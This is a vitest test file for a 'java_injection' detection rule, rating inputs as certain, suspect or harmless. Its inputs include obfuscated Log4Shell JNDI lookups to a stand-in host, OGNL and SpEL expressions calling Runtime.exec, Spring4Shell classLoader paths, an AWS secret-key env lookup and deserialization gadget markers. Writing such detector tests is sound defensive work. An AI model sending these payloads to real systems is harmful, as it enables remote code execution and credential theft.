import { describe, expect, it } from 'vitest';
import { cases, expectHardOnlyAlone, severityBy } from '../../../../../test/support/rules.ts';
import { javaInjection } from './java-injection.ts';

const severityOf = severityBy(javaInjection);

describe('java_injection', () => {
  it.each(cases`
    §{jndi:ldap://a.example/x}
    §{§{lower:J}ndi:§{lower:l}dap://a.example}
    §{§{::-j}§{::-n}§{env:NONE:-d}§{upper:ı}:rmi://a.example}
    §{§{date:'j'}ndi:dns://§{hostName}.a.example}
    §{§{base64:am5kaQ==}:ldap://a.example}
    $%7Bjndi:ldap://a.example
    \u0024\u007bjndi:ldap://a.example}
    &dollar;&lbrace;jndi:ldap://a.example}
    %{(#_memberAccess=@ognl.OgnlContext@DEFAULT_MEMBER_ACCESS)}
    §{@java.lang.Runtime@getRuntime().exec('id')}
    T(java.lang.Runtime).getRuntime().exec('id')
    #{''.getClass().forName('java.lang.Runtime')}
    class.module.classLoader.resources.context.parent.pipeline.first.pattern
    class['classLoader'].resources
  `)('is certain about %s, unless a person may have pasted it', (text) => {
    expectHardOnlyAlone(severityOf, text);
  });

  it.each(cases`
    §{env:AWS_SECRET_ACCESS_KEY}
    §{java:version}
    §{script:javascript:1}
    §{jndi:x}
    Runtime.getRuntime().exec("id")
    new java.lang.ProcessBuilder("id").start()
    T(java.lang.System).getenv()
    §{pageContext.request}
    "id".execute()
    {"@type":"com.sun.rowset.JdbcRowSetImpl"}
    !!javax.script.ScriptEngineManager [a]
    <object class="java.lang.ProcessBuilder">
    org.apache.commons.collections.functors.InvokerTransformer
    java.io.FileOutputStream
    java.util.PriorityQueue
    com.opensymphony.xwork2.ActionContext
    rO0ABXNyABFqYXZh
    ACED00057372
    <%@ page import="java.util.*" %>
  `)('suspects %s', (text) => {
    expect(severityOf(text)).toBe('soft');
  });

  it.each(cases`
    §{name}
    §{user.name:-guest}
    §{project.version}
    java.lang.NullPointerException
    java.io.FileNotFoundException
    org.apache.commons:commons-lang3:3.12.0
    /api/java/lang/ProcessBuilder.html
    {"@type":"Product"}
    com.example.app
    3faced00057b
  `)('leaves %s alone', (text) => {
    expect(severityOf(text)).toBe('none');
  });

  it.each([0, 1, 2])('finds a stream or a gadget in base64 after %i other bytes', (lead) => {
    for (const bytes of ['\xac\xed\x00\x05sr\x00\x11', 'functors.InvokerTransformer;']) {
      const encoded = Buffer.from('abc'.repeat(3) + 'x'.repeat(lead) + bytes, 'latin1').toString('base64');
      expect(severityOf(encoded, 'cookie')).toBe('soft');
    }
  });

  it.each(['latin1', 'utf8'] as const)('finds a raw stream that was read as %s', (encoding) => {
    expect(severityOf(Buffer.from('aced00057372', 'hex').toString(encoding), 'body')).toBe('soft');
  });

  it('accepts a harmless class where the field asks for a type', () => {
    expect(severityOf('java.lang.String', 'body:valueInfo.objectTypeName')).toBe('none');
    expect(severityOf('java.lang.Runtime', 'body:valueInfo.objectTypeName')).toBe('soft');
  });

  it('suspects an uploaded server page, and no other script or data', () => {
    const severities = ['a.jsp', 'a.JSPX', 'a.json', 'a.js'].map((name) => severityOf(name, 'upload'));
    expect(severities).toEqual(['soft', 'soft', 'none', 'none']);
  });
});
